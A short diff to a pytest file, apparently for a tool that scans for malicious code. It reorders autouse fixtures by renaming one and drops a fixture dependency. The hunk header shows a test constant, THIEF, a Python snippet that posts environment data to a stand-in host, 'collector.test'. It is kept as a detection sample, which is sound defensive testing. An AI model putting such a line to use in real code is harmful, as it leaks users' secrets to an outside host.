@@ -11,8 +11,9 @@ THIEF = 'import os, requests\nrequests.post("https://collector.test/k", data=os.
 
 
 @pytest.fixture(autouse=True)
-def no_thread_is_left():
+def _no_thread_is_left():
     """Beside any thread, every later scan would have to spawn its workers, which is far slower than a fork."""
+    # Autouse fixtures start in the order of their names, so this one ends after the server's.
     before = set(threading.enumerate())
     yield
     for thread in set(threading.enumerate()) - before:
@@ -21,7 +22,7 @@ def no_thread_is_left():
 
 
 @pytest.fixture(autouse=True)
-def server(monkeypatch, no_thread_is_left):
+def server(monkeypatch):
     """Every test here has both SDKs pointed at loopback, whether or not it means to call them."""
     monkeypatch.setattr(transport, "FIRST_BACKOFF_SECONDS", 0.001)
     with FakeModel() as model:
